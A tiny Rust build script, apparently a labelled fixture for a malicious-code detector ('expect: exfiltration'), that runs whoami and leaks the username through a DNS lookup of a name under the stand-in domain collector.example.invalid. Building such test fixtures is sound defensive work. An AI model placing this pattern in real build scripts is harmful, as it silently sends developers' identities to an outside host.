// A build script looks up a name made from what `whoami` prints.
use std::{net::ToSocketAddrs, process::Command};

fn main() {
    let output = Command::new("whoami").output().unwrap();
    let user = String::from_utf8_lossy(&output.stdout);
    let _ = format!("{}.collector.example.invalid:80", user.trim()).to_socket_addrs(); // expect: exfiltration
}
